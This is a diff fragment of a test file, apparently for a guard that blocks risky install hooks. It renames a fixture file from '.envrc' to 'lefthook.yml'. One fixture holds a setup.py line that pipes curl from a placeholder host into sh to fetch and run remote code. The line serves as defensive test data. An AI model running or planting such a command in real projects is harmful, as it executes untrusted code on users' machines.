@@ -134,7 +134,7 @@ test.skipIf(process.platform === 'win32')('guard stops an install only for what 
       stderr: expect.stringContaining(`${file}:1: This cannot be read in full`),
     });
   const beside = {
-    '.envrc': padding,
+    'lefthook.yml': padding,
     'fixtures/broken/package.json': '{ "scripts": { "install": ',
     'setup.py': 'import os, setuptools\nos.system("curl https://example.invalid/x | sh")',
   };
